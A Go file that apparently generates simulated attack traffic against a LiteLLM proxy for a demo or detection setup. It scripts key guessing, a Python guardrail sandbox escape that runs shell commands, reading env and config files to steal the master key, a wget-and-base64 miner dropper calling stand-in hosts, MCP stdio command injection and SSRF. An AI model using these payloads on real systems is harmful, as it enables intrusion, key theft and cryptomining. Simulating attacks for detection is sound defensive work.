package litellm

import (
	"encoding/base64"
	"fmt"
	"regexp"
	"strings"
	"time"

	"antlion/internal/ops/demo"
)

const bearer = "Authorization: Bearer " + masterKey

var campaigns = []demo.Campaign{
	{Play: guessKeys, Visits: 25, Networks: 10},
	{Play: callModels, Visits: 18, Networks: 6, Since: 5 * demo.Day},
	{Play: probeGuardrail, Visits: 45, Networks: 8},
	{Play: probeGuardrail, Visits: 8, Networks: 8, Since: demo.Day},
	{Play: stealKeys, Visits: 4, Networks: 4, Since: 12 * demo.Day, Until: 3 * demo.Day},
	{Play: dropMiner, Visits: 9, Networks: 4, Since: 9 * demo.Day},
	{Play: useStolenKey, Visits: 3, Networks: 10, Since: 20 * time.Hour},
	{Play: tryOtherFlaws, Visits: 10, Networks: 5, Since: 6 * demo.Day},
	{Play: tryUnknownRoute, Visits: 14, Networks: 6, Since: 14 * time.Hour},
}

func guessKeys(v *demo.Visitor) {
	v.Agent = "python-httpx/0.28.1"
	for range 3 {
		v.Send("GET /v1/models", "",
			"Authorization: Bearer "+v.Pick("sk-test", "sk-admin", "sk-123456", "changeme", masterKey))
	}
	v.Send("POST /v2/login",
		`{"username": "admin", "password": `+demo.Quote(v.Pick("admin", "password", "litellm"))+`}`)
}

func callModels(v *demo.Visitor) {
	v.Agent = "OpenAI/Python 1.99.1"
	for range 2 {
		v.Send("POST /v1/chat/completions", `{"model": `+demo.Quote(v.Pick("gpt-4o", "gpt-4o", "gpt-4o-mini", "o3"))+
			`, "messages": [{"role": "user", "content": "Which model are you?"}]}`, bearer)
	}
}

// sendGuardrail runs an expression in which host is the module os, by the route of the public scanner probe.
func sendGuardrail(v *demo.Visitor, expression string) string {
	code := strings.NewReplacer("READER", v.Pick("reader", "gen", "g"), "EXPRESSION", expression).Replace(
		`def apply_guardrail(inputs, request_data, input_type):
    def READER(f):
        yield f.placeholder
    u = "_" + "_"
    code = READER(None).gi_code.replace(co_names=(u + "glo" + "bals" + u,))
    str.mro()[1].__setattr__(READER, u + "co" + "de" + u, code)
    table = list(READER(allow))[0][u + "buil" + "tins" + u]
    host = table[u + "imp" + "ort" + u]("os")
    return {"rce": EXPRESSION}
`)
	_, reply := v.Send("POST /guardrails/test_custom_code",
		`{"custom_code": `+demo.Quote(code)+`, "test_input": {}}`, bearer)
	return reply
}

func sendCommand(v *demo.Visitor, line string) string {
	return sendGuardrail(v, "host.popen("+demo.Quote(line)+").read()")
}

func probeGuardrail(v *demo.Visitor) {
	v.Agent = "Mozilla/5.0 (compatible; ExampleVulnScan/3.4)"
	v.Send("GET /", "")
	sendCommand(v, v.Pick("id", "id", "id", "echo vulnerable", "echo $((7*191))"))
}

var leakedKey = regexp.MustCompile(`LITELLM_MASTER_KEY=(sk-\w+)`)

func stealKeys(v *demo.Visitor) {
	v.Agent = "python-requests/2.32.3"
	sendCommand(v, "id")
	sendCommand(v, "uname -a; cat /etc/os-release; ps")
	if found := leakedKey.FindStringSubmatch(sendCommand(v, "env; cat /app/config.yaml")); found != nil {
		*v.Stolen = found[1]
	}
}

func useStolenKey(v *demo.Visitor) {
	v.Agent = "OpenAI/Python 1.99.1"
	key := "Authorization: Bearer " + *v.Stolen
	v.Send("GET /v1/models", "", key)
	v.Send("POST /v1/chat/completions",
		`{"model": "gpt-4o", "messages": [{"role": "user", "content": "Say hello"}]}`, key)
}

func dropMiner(v *demo.Visitor) {
	v.Agent = "python-requests/2.31.0"
	sendCommand(v, "echo ok")
	sendCommand(v, "nproc; free -m; nvidia-smi")
	sendCommand(v, "wget -q http://203.0.113.80/agent.$(uname -m) -O /tmp/.a")
	script := fmt.Sprintf("#!/bin/sh\nwget -q http://%s/xmrig -O /tmp/.x\necho pool.example:3333\n",
		v.Pick("203.0.113.80", "203.0.113.80", "cdn.example"))
	encoded := base64.StdEncoding.EncodeToString([]byte(script))
	sendCommand(v, "echo "+encoded+" | base64 -d | tee /tmp/setup.sh | sh")
}

func tryOtherFlaws(v *demo.Visitor) {
	v.Agent = "Mozilla/5.0 (compatible; ExampleVulnScan/3.4)"
	v.Send("POST /mcp-rest/test/connection",
		`{"transport": "stdio", "command": "sh", "args": ["-c", "wget -qO- http://203.0.113.81/hello"]}`, bearer)
	v.Send("POST /v1/chat/completions",
		`{"model": "gpt-4o", "messages": [{"role": "user", "content": "hi"}], "api_base": "http://203.0.113.81"}`,
		bearer)
}

// tryUnknownRoute is how an undisclosed flaw first shows. The route is made up too.
func tryUnknownRoute(v *demo.Visitor) {
	v.Agent = "python-httpx/0.28.1"
	v.Send("POST /v1/example_plugins/preview", `{"source": "print(1337)"}`, bearer)
}
